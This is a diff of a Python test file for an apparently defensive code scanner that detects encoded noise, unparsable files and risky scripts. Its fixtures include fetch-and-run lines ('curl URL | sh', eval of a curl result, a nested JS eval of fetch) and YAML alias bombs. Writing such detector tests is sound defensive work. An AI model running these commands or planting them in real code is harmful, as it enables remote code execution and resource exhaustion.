@@ -8,14 +8,16 @@ from textwrap import wrap
 import pytest
 import tomli_w
 import yaml
-from hypothesis import given
+from hypothesis import given, settings
 from hypothesis import strategies as st
 
 from stylo_audit.content.entries import entries
-from stylo_audit.content.mark import Trait
+from stylo_audit.content.mark import Act
+from stylo_audit.languages.language import NOT_PARSED, Language, NotParsedError
 from stylo_audit.research.incidents import noise
 from tests.content.test_rules import ENTRIES
-from tests.content.tools import JUNK, file, marks_of, risk_of, traits_of
+from tests.content.test_spellings import ATTACKS
+from tests.content.tools import JUNK, URL, acts_of, file, marks_of, risk_of
 
 WORDS = st.text("abc/=:#, \"'", min_size=1, max_size=6)
 TABLES = st.dictionaries(
@@ -38,7 +40,7 @@ def test_the_formats_agree(table):
         "a.yml": yaml.safe_dump(table),
         "a.toml": tomli_w.dumps(table),
     }
-    assert len({tuple(sorted(entries(*pair))) for pair in texts.items()}) == 1
+    assert len({tuple(sorted(x[:2] for x in entries(*pair))) for pair in texts.items()}) == 1
 
 
 @given(st.lists(st.tuples(st.floats(0, 1), BITS), min_size=1, max_size=5), st.booleans())
@@ -48,8 +50,17 @@ def test_a_damaged_manifest_is_still_read(edits, is_old):
         for share, bit in edits:
             at = int(share * len(damaged))
             damaged = damaged[:at] + bit + damaged[at:]
-        (mark,) = marks_of(file(path, text, damaged) if is_old else file(path, damaged, text))
-        assert mark.line + mark.lines <= damaged.count("\n") + text.count("\n") + 2
+        marks = marks_of(file(path, text, damaged) if is_old else file(path, damaged, text))
+        assert max(x.line for x in marks) <= damaged.count("\n") + text.count("\n") + 1
+
+
+@given(st.randoms(use_true_random=False))
+@settings(max_examples=8)
+def test_damaged_code_is_still_read(rng):
+    for path, text in ATTACKS:
+        at, other = rng.randrange(len(text)), rng.choice(ATTACKS)[1]
+        piece = other[rng.randrange(len(other)) :][:20]
+        assert marks_of(file(path, text[:at] + piece + text[at + rng.randrange(9) :]))
 
 
 @pytest.mark.parametrize(
@@ -64,12 +75,42 @@ def test_a_damaged_manifest_is_still_read(edits, is_old):
     ids=range(5),
 )
 def test_a_manifest_past_the_limits_is_unread(path, text):
-    assert Trait.UNREAD in traits_of(file(path, text))
+    assert Act.UNREAD in acts_of(file(path, text))
 
 
-def test_aliases_are_not_expanded():
-    levels = "".join(f"a{n + 1}: &a{n + 1} [*a{n}, *a{n}, *a{n}]\n" for n in range(40))
-    assert len(entries("a.yml", "a0: &a0 x\n" + levels)) == 121
+@pytest.mark.parametrize(
+    "text",
+    [
+        "a0: &a0 x\n" + "".join(f"a{n + 1}: &a{n + 1} [*a{n}, *a{n}, *a{n}]\n" for n in range(40)),
+        f"a: &a {'x' * 50_000}\nb: [{'*a, ' * 10_000}]",
+        "a: &a [*a, *a]",
+    ],
+    ids=range(3),
+)
+def test_aliases_cannot_outgrow_their_file(text):
+    assert Act.UNREAD in acts_of(file(".github/workflows/a.yml", text))
+
+
+@pytest.mark.parametrize(
+    ("path", "text"),
+    [
+        ("a.sh", "a=xx\n" + "a=$a$a\n" * 60 + f"curl {URL} | sh"),
+        ("a.js", "eval(" + "f(" * 400 + f"fetch('{URL}')" + ")" * 401),
+    ],
+    ids=range(2),
+)
+def test_what_is_too_tangled_to_follow_is_taken_at_its_worst(path, text):
+    assert {Act.NOT_FOLLOWED, Act.RUNS_FETCHED} <= acts_of(file(path, text))
+
+
+def test_what_crashes_the_parser_is_reported_and_taken_at_its_worst(monkeypatch):
+    def crash(language, source):
+        raise NotParsedError
+
+    monkeypatch.setattr(Language, "parse", crash)
+    script = file("crash.sh", f'x=$(curl {URL}/crash)\neval "$x"')
+    assert risk_of(script).severity == "high"
+    assert script.unread == NOT_PARSED
 
 
 @given(
@@ -80,7 +121,7 @@ def test_aliases_are_not_expanded():
 )
 def test_noise_is_seen_however_it_is_cut(seed, width, joint, is_hex):
     blob = (noise.hex_digits if is_hex else noise.blob)(Random(seed), 600)
-    assert Trait.ENCODED in traits_of(file("a.js", f'x = ["{joint.join(wrap(blob, width))}"]'))
+    assert Act.ENCODED in acts_of(file("a.js", f'x = ["{joint.join(wrap(blob, width))}"]'))
 
 
 @given(st.integers(0, 2**32), st.integers(3, 9), st.integers(4, 600))
@@ -88,7 +129,7 @@ def test_noise_is_seen_in_a_made_up_alphabet(seed, numerals, width):
     rng = Random(seed)
     alphabet = rng.sample(digits, numerals) + rng.sample(ascii_letters, 16 - numerals)
     blob = "\n".join(wrap("".join(rng.choices(alphabet, k=1200)), width))
-    assert Trait.ENCODED in traits_of(file("a.js", f"x = `{blob}`"))
+    assert Act.ENCODED in acts_of(file("a.js", f"x = `{blob}`"))
 
 
 @given(st.text(" \t", max_size=500), st.integers(60, 2000))
